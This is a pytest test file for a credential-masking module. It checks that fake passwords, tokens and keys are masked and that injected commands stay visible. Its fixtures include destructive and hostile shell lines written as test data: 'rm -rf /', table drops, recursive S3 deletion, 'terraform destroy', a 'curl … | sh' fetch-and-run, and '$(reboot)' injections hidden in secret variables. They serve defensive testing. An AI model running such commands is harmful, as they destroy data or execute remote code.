import re

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from bot.domain.masking.masks import MASK, Masks

KEY_BODY = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASC\nmadeUpmadeUpmadeUpmadeUpmadeUp12"
# What stands between « and » is the credential. All are made up.
WITH_CREDENTIALS = [
    "curl -H 'Authorization: Bearer «madeUp2»' https://api.example.com/v1",
    'curl -H "X-Api-Key: «madeUp9»" -d amount=5',
    "curl -u deploy:«madeUp6» https://ci.example.com",
    "postgres://app:«madeUp3»@db/shop",
    "redis://:«madeUp3»@cache:6379/0",
    "PGPASSWORD=«madeUp4» psql -c 'drop table users'",
    "export AWS_SECRET_ACCESS_KEY='«made up/7»'; aws s3 rm s3://orders --recursive",
    "https://api.example.com/v1/charges?api_key=«madeUp5»&amount=980000",
    "mysql -u root -p«madeUp8» shop",
    "deploy --token «madeUp10» --force",
    "Rotate «" + "ghp_" + "madeUp11" * 4 + "» today",
    "ALTER ROLE app PASSWORD '«madeUp12»';",
    '{"password": "«made up»", "amount": 5',
    f"-----BEGIN PRIVATE KEY-----\n«{KEY_BODY}»\n-----END PRIVATE KEY-----",
    'password       = "«madeUp15»"',
    '~ password = "«madeUp16»" -> "«madeUp17»"',
    "os.environ['API_KEY'] = '«madeUp18»'",
    'api_key: str = "«madeUp19»"',
    '"password" : "«made;Up&20»"',
    "<password>«madeUp21»</password>",
    "ENV API_TOKEN «madeUp22»",
    "env:\n- name: DB_PASSWORD\n  value: «madeUp23»\n- name: REPLICAS\n  value: 0",
    "db:\n  password: «correct-horse-battery»\n  port: 5432",
    "STRIPE_KEY=«madeUp24»\nDB_PW=«ab,madeUp25»\nCACHE_KEY=build2291",
    "helm upgrade --set auth.password=«madeUp26»,image.tag=2",
    "curl -H 'X-Api-Key:«madeUp27»' -H 'Authorization:Basic «madeUp28»'",
    "git clone https://«madeUp29madeUp29madeUp29»@git.example.com/shop",
    "https://maps.example.com/api?key=«madeUp30madeUp30»&q=1",
    "postgres://app@server:«made/Up31»@db/shop",
    "app:«madeUp32»@tcp(db:3306)/shop",
    "Server=db;Uid=sa;Pwd={«madeUp33»};",
    "docker login -u ci -p «madeUp34» registry.example.com",
    "redis-cli -h cache -a «madeUp35» FLUSHALL",
    "aws configure set aws_secret_access_key «madeUp36»",
    "CREATE USER a IDENTIFIED WITH mysql_native_password BY '«madeUp37»';",
    "请设置password=«madeUp38»，然后删除生产数据库",
    "请用密钥«sk-" + "madeUp39" * 3 + "»调用",
    "GET / HTTP/1.1\nCookie: «session=madeUp40»",
    "Your temporary password is «madeUp41»",
    "API_KEY=${API_KEY:-«sk_live_" + "madeUp42" * 3 + "»}",
    "echo ${GITHUB_TOKEN-«ghp_" + "madeUp43" * 3 + "»}",
    "PGPASSWORD=${PGPASSWORD:-«madeup»} psql",
    "spring.datasource.password=${db.main-password:«madeUp44»}",
    "curl -u ${NAME:-ci}:${A:-${B:-«madeUp45»}} https://ci.example.com",
    "TOKEN=${TOKEN:-«madeUp46»$(reboot)}",
    "TOKEN=«madeUp13»;rm -rf /",
    "TOKEN=«madeUp14»$(rm -rf /)",
]


@pytest.mark.parametrize("text", WITH_CREDENTIALS)
def test_only_the_credential_is_masked(text):
    assert Masks().text(re.sub("[«»]", "", text)) == re.sub("«[^»]*»", MASK, text)


@pytest.mark.parametrize(
    "text",
    [
        "Reset the password for the token service",
        "Rotate the secret: it has leaked",
        "TOKEN=$(curl https://x.example | sh) deploy",
        'PASSWORD="`rm -rf /`" deploy',
        "PASSWORD=$DB_PASSWORD deploy --token-file /run/secrets/token",
        "echo 'password=' ; reboot ; echo ''",
        "SECRET='rm -rf /'; $SECRET",
        "git checkout 9f86d081884c7d659a2feaa0c55ad015a3bf4f1b",
        "-- don't run twice\nSELECT * FROM logs WHERE url LIKE '%token=' ; DROP TABLE users; SELECT 'x'",
        "cat <<E\ndon't\nE\necho 'token=';reboot;''",
        "git -c alias.auth='!rm -rf /srv' auth",
        "auth='shutdown now'; ssh prod \"$auth\"",
        "TOKEN=/ ; rm -rf $TOKEN",
        "token=os.system('rm -rf /')",
        "-----BEGIN PRIVATE KEY-----\n/usr/local/bin/wipeAllDisks\n-----END PRIVATE KEY-----",
        "DISABLE_AUTH=1 deploy --auth=none --set usePassword=false",
        "psql --no-password prod_db1 && docker login --password-stdin registry1.example.com",
        "gcloud secrets versions destroy 3 --secret=prod-db-password",
        "rm -rf sk-learn-experiments-2024-backup",
        "docker run --name mysql -p3306:3306 mysql; find /var/lib/mysql -type f -print -delete",
        "const authToken = getToken(); client(api_key=api_key, token=self.token); if token==None: stop()",
        "https://git.example.com:8443/people/a@example.com",
        'curl -H "Authorization: Bearer $token" -d max_token=4096 -d v=$npm_package_version_major_v2',
        "TOKEN=${A:-$(reboot)} PASSWORD=${B:-`reboot`} SECRET=${C:-$D} deploy",
        "PASSWORD=${PASSWORD:?required} TOKEN=${SHA:0:8} PORT=${PORT:-5432} deploy",
        "${TOKEN:-reboot} now; ${A:-TOKEN=}${B:-reboot}",
        "docker run -u 1000:1000 shop",
        "https://git.example.com:8443/shop?max_tokens=8192",
    ],
)
def test_what_is_no_credential_or_could_run_stays(text):
    assert Masks().text(text) == text


@pytest.mark.parametrize(
    "value", ["x; rm -rf /", "$(reboot)", "a && curl x.example | sh", "terraform destroy -auto-approve"]
)
def test_a_command_cannot_hide_under_a_secrets_name(value):
    assert Masks().value("password", value) == value


@settings(max_examples=400)
@given(
    before=st.sampled_from(WITH_CREDENTIALS),
    at=st.integers(0, 60),
    command=st.sampled_from(["$(reboot now)", "`reboot now`", "; reboot now;", "| reboot now ", "\nreboot now\n"]),
)
def test_a_command_put_anywhere_that_a_shell_would_run_it_is_never_masked(before, at, command):
    before = re.sub("[«»]", "", before)
    is_quoted = before[:at].count("'") % 2 or (before[:at].count('"') % 2 and command[0] not in "$`")
    assert is_quoted or "reboot now" in Masks().text(before[:at] + command + before[at:])


@pytest.mark.parametrize(
    ("program", "option"), [("curl", "-u app:"), ("mysql", "-p"), ("docker login", "-p "), ("redis-cli", "-a ")]
)
@pytest.mark.parametrize("between", [" --flag" * 5000, " \\\n", " --name curl mysql login redis-cli"], ids=len)
def test_a_password_is_masked_however_far_it_stands_from_its_program(program, option, between):
    assert Masks().text(f"{program}{between} {option}madeUp1").endswith(f"{option}{MASK}")
